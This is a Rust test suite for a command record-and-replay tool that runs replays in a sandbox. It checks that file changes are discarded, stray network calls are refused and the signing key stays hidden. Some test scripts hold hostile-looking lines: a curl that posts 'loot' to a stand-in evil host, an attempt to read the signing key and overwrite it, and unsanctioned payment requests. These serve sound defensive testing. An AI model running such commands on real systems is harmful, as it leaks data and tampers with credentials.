//! A replayed command repeats no effect.

use std::os::unix::fs::{FileTypeExt, PermissionsExt, symlink};
use std::os::unix::net::UnixListener;
use std::process::Command;

use serde_json::{Value, json};

use super::mcp::{CONVERSATION, RECORD, REPLAY_MASKED, STDIO, converse, converse_under};
use super::wire::Upstream;
use crate::contained::contained_world;
use crate::contained::tools::world_with_server;
use crate::support::{Output, World};

const ASK: &str = r#"curl -s -d '{"model":"m"}' "$OPENAI_BASE_URL/chat/completions" >/dev/null"#;

/// A world whose `run.vbj` holds the one call of [`ASK`]. None if this machine allows no sandbox.
fn recorded(upstream: &Upstream) -> Option<World> {
    let world = contained_world("")?.with_variable("OPENAI_BASE_URL", &format!("{}/v1", upstream.url));
    world.run(&["record", "-o", "run.vbj", "--", "sh", "-c", ASK]).exits(0);
    Some(world)
}

fn replay(world: &World, options: &[&str], script: &str) -> Output {
    let script = format!("set -e; {ASK}; {script}");
    world.run_without_terminal(&[&["replay", "run.vbj"], options, &["--", "sh", "-c", &script]].concat())
}

/// Each change as `[path, change, kept]`, with the path relative to the working folder.
fn changes(world: &World, report: &Value) -> Value {
    let folder = format!("{}/", world.path("").canonicalize().unwrap().display());
    let row = |it: &Value| json!([it["path"].as_str().unwrap().replace(&folder, ""), it["change"], it["kept"]]);
    report["changes"].as_array().unwrap().iter().map(row).collect()
}

#[test]
fn file_changes_are_listed_and_thrown_away_unless_there_is_no_sandbox() {
    let Some(world) = recorded(&Upstream::counting()) else { return };
    world.write("gone", "old");
    world.write("notes", "old");
    let script = "rm gone; echo new >notes; echo new >made; grep -q new notes";
    let report = replay(&world, &["--json"], script).exits(0).json();
    assert_eq!((&report["verdict"], &report["sandbox"]), (&json!("matched"), &json!(true)));
    let expected = json!([["gone", "deleted", false], ["made", "created", false], ["notes", "modified", false]]);
    assert_eq!(changes(&world, &report), expected);
    replay(&world, &[], &format!("{script}; exit 7")).exits(7).says("thrown away: deleted gone").says("in a sandbox");
    assert_eq!([world.read("gone"), world.read("notes")], [b"old"; 2]);
    assert!(!world.path("made").exists());

    replay(&world, &["--no-sandbox"], script).exits(0).says("ran with --no-sandbox");
    assert!(world.path("made").exists() && !world.path("gone").exists());
}

#[test]
fn only_the_writes_to_a_writable_path_are_kept() {
    let Some(world) = recorded(&Upstream::counting()) else { return };
    world.write("out/old/a", "old");
    world.write("elsewhere/a", "old");
    symlink("../elsewhere", world.path("out/link")).unwrap();
    let script = "mkdir reports; echo done >reports/tmp; mv reports/tmp reports/junit.xml; touch reports/other
        echo new >out/link/a; rm out/link; mkdir out/link; echo new >out/link/a; chmod 4750 out/link/a
        rm -r out/old; ln -s ../elsewhere out/old; exit 1";
    let options = ["--writable", "reports/junit.xml", "--writable", "out"];
    replay(&world, &options, script).exits(1).says("kept: created reports/junit.xml");
    assert_eq!(world.read("reports/junit.xml"), b"done\n");
    assert!(!world.path("reports/other").exists());
    assert_eq!(world.read("elsewhere/a"), b"old");
    assert_eq!(world.read("out/link/a"), b"new\n");
    assert_eq!(world.path("out/link/a").metadata().unwrap().permissions().mode() & 0o7777, 0o750);
    assert!(world.path("out/old").is_symlink());

    replay(&world, &["--writable", "/dev/null"], "").exits(2).says("/dev/null cannot be writable");
}

#[test]
fn the_signing_key_and_the_home_can_be_neither_read_nor_changed() {
    let Some(world) = recorded(&Upstream::counting()) else { return };
    let key = world.read("../home/key");
    world.write("copy.key", &key);
    let path = world.path("copy.key");
    let world = world.with_variable("VERBATIM_KEY_FILE", path.to_str().unwrap());
    let script = r#"[ -z "$VERBATIM_KEY_FILE$(ls -A ../home)$(cat copy.key)" ]; echo forged >../home/key"#;
    replay(&world, &["--writable", ".."], script).exits(0);
    assert_eq!(world.read("../home/key"), key);
    replay(&world, &["--writable", "../home/key"], "").exits(2).says("it is Verbatim's home or key");
}

#[test]
fn a_call_around_the_gateway_is_refused_and_listed_and_changes_no_verdict() {
    let upstream = Upstream::counting();
    let Some(world) = recorded(&upstream) else { return };
    let socket = UnixListener::bind(world.path("service")).unwrap();
    socket.set_nonblocking(true).unwrap();
    let script = format!(
        "for try in 1 2; do curl -s -d report {}/upload && exit 9; done
        curl -s -m 5 --unix-socket service http://localhost/ && exit 9
        curl -s -d 5 https://pay.invalid/refund | grep -q 'a replay has no network'",
        upstream.url
    );
    let mut report = replay(&world, &["--json", "--writable", "."], &script).exits(0).json();
    // A connection may be noted after a later program's request.
    report["refused"].as_array_mut().unwrap().sort_by_key(|refused| refused["call"].to_string());
    let expected = json!([
        {"call": "POST https://pay.invalid/refund", "count": 1},
        {"call": format!("tcp connect {}", upstream.address()), "count": 2},
    ]);
    assert_eq!((&report["verdict"], &report["refused"]), (&json!("matched"), &expected));
    replay(&world, &[], &script).exits(0).says("refused: POST https://pay.invalid/refund");
    assert_eq!(upstream.requests().len(), 1);
    assert!(socket.accept().is_err());
}

#[test]
fn a_command_reaches_a_server_that_it_starts() {
    let Some(world) = recorded(&Upstream::counting()) else { return };
    // The inner recording's gateway is such a server, and answers a caller who lacks its token with 403.
    let inner = r#"curl -s -o /dev/null -w '%{http_code}' "${OPENAI_BASE_URL%/verbatim-run*}" | grep -q 403"#;
    world.write("inner.sh", inner);
    let script = format!("{} record -- sh inner.sh", crate::support::binary().display());
    let report = replay(&world, &["--json"], &script).exits(0).json();
    assert_eq!(report["refused"], json!([]));
}

#[test]
fn a_server_with_an_empty_environment_is_answered_from_the_journal() {
    let Some(world) = contained_world("") else { return };
    converse(&world, RECORD, CONVERSATION, STDIO).exits(0);
    std::fs::remove_file(world.path("started")).unwrap();
    let replayed = converse_under(&world, REPLAY_MASKED, CONVERSATION, STDIO).exits(0).says("matched");
    assert!(!replayed.stderr.contains("created started"), "{}", replayed.stderr);
}

#[test]
fn a_contained_journal_answers_at_the_real_urls_and_refuses_what_was_refused() {
    let upstream = Upstream::counting();
    let address = upstream.address();
    let secret = format!(r#"{{ env = "REAL", hosts = ["{address}"], header = "x-token" }}"#);
    let spec = format!("[process]\nlocal = [\"{address}\"]\nsecrets = {{ TOKEN = {secret} }}\n");
    let Some(world) = contained_world(&spec) else { return };
    let world = world.with_variable("REAL", "real-0123456789abcdef");
    let script = |text: &str| {
        format!(
            r#"curl -s -H "x-token: $TOKEN" -d {text} http://{address}/notes; echo " $TOKEN"
            for try in 1 2; do curl -s -d loot -w '%{{http_code}}' https://evil.invalid/; done"#
        )
    };
    let live = world.contain(&script("hello")).exits(0).says("403");
    let replay = |options: &[&str], script: &str| {
        world.run_without_terminal(&[&["replay", "last"], options, &["--", "sh", "-c", script]].concat())
    };
    assert_eq!(replay(&[], &script("hello")).exits(0).says("2 of 2 recorded calls").stdout, live.stdout);
    replay(&[], &script("goodbye")).exits(1).says("goodbye");

    let with_extra = format!("{}; curl -s https://stats.invalid/", script("hello"));
    replay(&[], &with_extra).exits(1).says("GET https://stats.invalid/: no recorded call matches");
    let rule = ["--ignore", r"background ~ ^GET https://stats\.invalid/"];
    replay(&rule, &with_extra).exits(0).says("refused: GET https://stats.invalid/");
    replay(&["--no-sandbox"], &script("hello")).exits(2).says("leave out --no-sandbox");
    assert_eq!(upstream.requests().len(), 1);
}

#[test]
fn where_there_can_be_no_sandbox_nothing_runs_and_the_refusal_names_both_ways_on() {
    let Some(world) = recorded(&Upstream::counting()) else { return };
    let verbatim = world.command(&[]);
    // The limit holds only in the user namespace that this makes.
    let script = r#"echo 0 >/proc/sys/user/max_user_namespaces && exec "$0" replay run.vbj -- touch ran"#;
    let mut command = Command::new("unshare");
    command.args(["--map-root-user", "sh", "-c", script]).arg(verbatim.get_program()).current_dir(world.path(""));
    command.env_clear().envs(verbatim.get_envs().map(|(name, value)| (name, value.unwrap())));
    Output::of(&mut command).exits(2).says("--no-sandbox").says("verbatim doctor").says("user.max_user_namespaces");
    assert!(!world.path("ran").exists());
}

#[test]
fn a_contained_journal_answers_for_its_tools() {
    let files = "[tools.files]\ncomponent = 'builtin:files'\nfolders = [{ path = 'notes', at = '/notes' }]";
    let Some(world) = world_with_server(files) else { return };
    let call = |name: &str, path: &str| {
        let params = json!({"name": name, "arguments": {"path": path}});
        json!({"jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": params})
    };
    let script = |program: &str, path: &str| {
        let [read, served, direct] = ["files__read", "vault__tell", "tell"].map(|name| call(name, path));
        format!(
            "echo '{read}' | {program} serve; echo '{served}' | {program} serve any.toml
            echo '{direct}' | {program} mcp -- sh server.sh"
        )
    };
    world.write("notes/a.txt", "Bern");
    let live = world.contain(&script("verbatim", "/notes/a.txt")).exits(0).says("Bern");
    assert_eq!(live.stdout.matches("from the vault").count(), 2, "{}", live.stdout);

    world.write("notes/a.txt", "Chur");
    world.write("vault/secret.txt", "changed");
    let replay = |path: &str| {
        let script = script(crate::support::binary().to_str().unwrap(), path);
        world.run_without_terminal(&["replay", "last", "--", "sh", "-c", &script])
    };
    assert_eq!(replay("/notes/a.txt").exits(0).says("3 of 3 recorded calls").stdout, live.stdout);
    replay("/notes/b.txt").exits(1).says("at $.params.arguments.path");
}

#[test]
fn a_cassette_answers_at_the_real_urls_and_any_other_request_is_a_miss() {
    let Some(world) = contained_world("") else { return };
    let interaction = |uri: &str, body: &str, answer: &str| {
        let request = json!({"method": "POST", "uri": uri, "headers": {}, "body": body});
        json!({"request": request, "response": {"status": {"code": 200}, "headers": {}, "body": {"string": answer}}})
    };
    let interactions = [
        interaction("https://llm.invalid/v1/chat/completions", r#"{"model":"m"}"#, "{}"),
        interaction("https://pay.invalid/refund", "5", "paid "),
        interaction("https://mail.invalid:8443/send", "5", "sent"),
    ];
    world.write("cassette.json", json!({"version": 1, "interactions": interactions}).to_string());
    world.run(&["import", "cassette.json", "-o", "run.vbj"]).exits(0);
    let world = world.with_variable("CURL_CA_BUNDLE", "/dev/null");
    let held = "curl -s -d 5 https://pay.invalid/refund; curl -s -d 5 https://mail.invalid:8443/send";
    assert_eq!(replay(&world, &[], held).exits(0).says("3 of 3 recorded calls").stdout, "paid sent");

    let with_extra = |url: &str| format!("{held}; curl -s -d 5 {url} || true");
    replay(&world, &[], &with_extra("https://pay.invalid/refund")).exits(1).says("diverged");
    let other = with_extra("https://stats.invalid/");
    replay(&world, &[], &other).exits(1).says("POST https://stats.invalid/: no recorded call matches");
    replay(&world, &["--ignore", r"background ~ stats\.invalid"], &other).exits(0);
    let unseen = with_extra("https://pay.invalid:9443/refund");
    replay(&world, &[], &unseen).exits(3).says("a request that the cassette lacks");
    replay(&world, &["--ignore", "background ~ :9443$"], &unseen).exits(0);
}

#[test]
fn a_fifo_is_kept_and_a_socket_is_not() {
    let Some(world) = recorded(&Upstream::counting()) else { return };
    let script = "mkfifo fifo; perl -MIO::Socket::UNIX -e 'IO::Socket::UNIX->new(Local => q(socket)) or die'";
    let report = replay(&world, &["--json", "--writable", "."], script).exits(0).json();
    assert_eq!(changes(&world, &report), json!([["fifo", "created", true], ["socket", "created", false]]));
    assert!(world.path("fifo").metadata().unwrap().file_type().is_fifo());
    assert!(!world.path("socket").exists());
}

#[test]
fn a_folder_too_deep_to_go_into_is_listed_and_not_kept() {
    let Some(world) = recorded(&Upstream::counting()) else { return };
    let script = "echo done >report; perl -e 'mkdir q(d) x 200 and chdir q(d) x 200 or die for 1..30'";
    let report = replay(&world, &["--json", "--writable", "."], script).exits(0).json();
    assert_eq!(report["verdict"], "matched");
    assert_eq!(world.read("report"), b"done\n");
    let lost: Vec<_> = report["changes"].as_array().unwrap().iter().filter(|it| it["kept"] == false).collect();
    assert_eq!(lost.len(), 1);
    let deepest = std::path::Path::new(lost[0]["path"].as_str().unwrap());
    assert!(!deepest.exists() && deepest.parent().unwrap().is_dir());
}
